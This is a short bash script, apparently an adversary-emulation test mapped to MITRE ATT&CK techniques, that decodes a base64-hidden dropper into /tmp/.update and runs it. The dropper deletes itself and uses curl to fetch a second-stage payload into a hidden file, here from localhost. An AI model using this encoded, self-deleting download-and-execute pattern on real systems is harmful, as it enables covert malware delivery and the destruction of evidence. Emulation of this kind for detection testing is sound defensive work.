# shellcheck shell=bash
# Drops an encoded script that tries for a second stage and deletes itself (T1140, T1070.004).
stage=$(base64 -w0 <<'SH'
#!/bin/sh
rm -f "$0"
curl -s -m 2 -o /tmp/.stage2 http://127.0.0.1:8000/linux/x64
SH
)
base64 -d <<<"$stage" >/tmp/.update
chmod 700 /tmp/.update
/tmp/.update
